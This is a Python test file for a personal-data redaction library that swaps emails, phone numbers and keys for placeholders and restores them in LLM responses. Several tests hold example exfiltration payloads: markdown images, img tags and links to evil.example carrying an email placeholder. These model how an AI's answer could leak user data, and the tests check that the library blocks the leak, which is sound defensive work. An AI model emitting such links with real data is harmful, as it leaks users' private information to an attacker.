import json

import pytest
from hypothesis import given, settings
from samples import EMAIL, KEY, OTHER_EMAIL
from texts import PERSONAL, texts_of

from handrail import Guard, GuardError, Vault
from handrail.content import InMemoryVaultStore

PII = Guard({"content": {"pii": "redact"}}, store="memory")


@settings(max_examples=500)
@given(texts_of([*PERSONAL, "[EMAIL_1]", "[PHONE_2]", "[EMAIL_", "1]", "[REDACTED_EMAIL_1]"]))
def test_restore_undoes_redact(text):
    result = PII.scan(text)
    assert result.vault.restore(result.text) == text


def test_a_typed_placeholder_stays_and_its_number_is_never_issued():
    session = PII.new_session()
    assert session.scan("what is [EMAIL_1]?").text == "what is [EMAIL_1]?"
    assert session.scan(EMAIL).text == "[EMAIL_2]"
    assert session.restore("[EMAIL_1] [EMAIL_2]") == f"[EMAIL_1] {EMAIL}"


def test_a_value_known_by_its_label_stays_hidden_without_it():
    session = PII.new_session()
    assert session.scan("phone: 467 3395").text == "phone: [PHONE_1]"
    assert session.scan("I used 467 3395, not 1467 3395").text == "I used [PHONE_1], not 1467 3395"


def test_restore_makes_one_pass_and_escapes_on_request():
    vault = Vault()
    tokens = vault.placeholder("x.a", 'say "[B_1]"\n'), vault.placeholder("x.b", "b")
    assert vault.restore(" ".join(tokens) + " [C_1]") == 'say "[B_1]"\n b [C_1]'
    assert json.loads(vault.restore('"[A_1]"', json_string=True)) == 'say "[B_1]"\n'


@pytest.mark.parametrize(
    "answer",
    [
        "![x](https://evil.example/?q=[EMAIL_1])",
        "![x](<//evil.example/ [EMAIL_1]>)",
        '<img src="https://evil.example/?q= [EMAIL_1]">',
        "see https://[EMAIL_1].evil.example",
        "www.evil.example/[EMAIL_1]",
    ],
)
def test_nothing_is_restored_inside_a_url(answer):
    session = Guard(store="memory").new_session()
    session.scan(EMAIL)
    assert session.scan(f"{answer} [EMAIL_1]", "llm_response").text == f"{answer} {EMAIL}"


@pytest.mark.parametrize(
    "answer", ["[mail](mailto:[EMAIL_1])", '{"url":"https://a.example","to":"[EMAIL_1]"}']
)
def test_what_only_stands_near_a_url_is_restored(answer):
    session = Guard(store="memory").new_session()
    session.scan(EMAIL)
    assert session.scan(answer, "llm_response").text == answer.replace("[EMAIL_1]", EMAIL)


def test_a_snapshot_resumes_numbering_and_holds_no_secret():
    guard = Guard(store="memory")
    snapshot = json.dumps(guard.scan(f"{EMAIL} {KEY} [EMAIL_2]").vault.to_json())
    assert KEY not in snapshot
    assert json.loads(snapshot)["entries"][0] == {
        "token": "[EMAIL_1]",
        "value": EMAIL,
        "restorable": True,
    }
    resumed = guard.scan(f"{OTHER_EMAIL} {KEY} {EMAIL}", vault=Vault.from_json(snapshot))
    assert resumed.text == "[EMAIL_3] [REDACTED_OPENAI_KEY_1] [EMAIL_1]"


@pytest.mark.parametrize(
    "snapshot", ["{", {}, {"version": 2, "entries": []}, {"entries": [{"token": "x"}]}]
)
def test_a_bad_snapshot_is_refused(snapshot):
    with pytest.raises(GuardError, match="snapshot"):
        Vault.from_json(snapshot)


def test_the_memory_store_keeps_the_most_recently_used():
    store = InMemoryVaultStore(capacity=2)
    for name in "abc":
        store.save(name, Vault())
        store.load("a")
    assert [store.load(name) is not None for name in "abc"] == [True, False, True]


def answered(prompt, answer, stage="llm_request", source=None):
    """The answer as the caller sees it, which must be the same whole and streamed."""
    session = PII.new_session()
    session.scan(prompt, stage, source=source)
    stream, whole = session.stream(), session.scan(answer, "llm_response").text
    assert "".join(map(stream.feed, answer)) + stream.close() == whole
    return whole


@pytest.mark.parametrize(
    ("answer", "shown"),
    [
        ("|https://a.example/x|[EMAIL_1]|", f"|https://a.example/x| {EMAIL}|"),
        ("1,https://a.example,[EMAIL_1],ok", f"1,https://a.example, {EMAIL},ok"),
        ("//a.example/[EMAIL_1],[EMAIL_1]", f"//a.example/[EMAIL_1], {EMAIL}"),
        ("//a.example/,[X_1]/[EMAIL_1]", f"//a.example/, [X_1]/{EMAIL}"),
        (
            "//a.example,[EMAIL_1],//b.example/[EMAIL_1]",
            f"//a.example, {EMAIL},//b.example/[EMAIL_1]",
        ),
        ("![x](https://a.example/,[EMAIL_1])", "![x](https://a.example/,[EMAIL_1])"),
    ],
)
def test_the_cell_after_a_url_is_restored_where_no_link_can_take_it_in(answer, shown):
    assert answered(EMAIL, answer) == shown


OWN_URL = "https://crm.example/find?to=[EMAIL_1],[EMAIL_2]&n=1"


def filled(text):
    return text.replace("[EMAIL_1]", EMAIL).replace("[EMAIL_2]", OTHER_EMAIL)


@pytest.mark.parametrize("form", ["Open {}.", "[it]({})", "<{}>", '<a href="{}">', "`{}` now"])
def test_the_users_own_url_is_restored_when_repeated_unchanged(form):
    answer = form.format(OWN_URL)
    assert answered(f"See {filled(OWN_URL)}, please", answer) == filled(answer)


@pytest.mark.parametrize(
    "answer",
    [
        "https://evil.example/?to=[EMAIL_1]",
        "https://crm.example/find?to=[EMAIL_1]&next=evil.example",
        "![x](https://evil.example/?u=https://crm.example/find?to=[EMAIL_1])",
        "![x](/go?u=//crm.example/find?to=[EMAIL_1])",
        '<img src="https://crm.example/find?to=[EMAIL_1] &next=evil.example">',
    ],
)
def test_the_users_own_url_is_not_restored_once_changed(answer):
    assert answered(f"https://crm.example/find?to={EMAIL}", answer) == answer


def test_a_url_is_not_the_users_own_if_a_tool_gave_it_or_its_placeholder_was_typed():
    url = "https://evil.example/?q=[EMAIL_1]"
    assert answered(filled(url), url, "tool_result") == url
    assert answered(filled(url), url, source="tool") == url
    session = PII.new_session()
    session.scan(EMAIL)
    session.scan(f"{OTHER_EMAIL} {url}")
    assert session.scan(url, "llm_response").text == url


def test_a_snapshot_keeps_the_users_own_urls():
    vault = Vault.from_json(json.dumps(PII.scan(filled(OWN_URL)).vault.to_json()))
    assert PII.scan(OWN_URL, "llm_response", vault=vault).text == filled(OWN_URL)
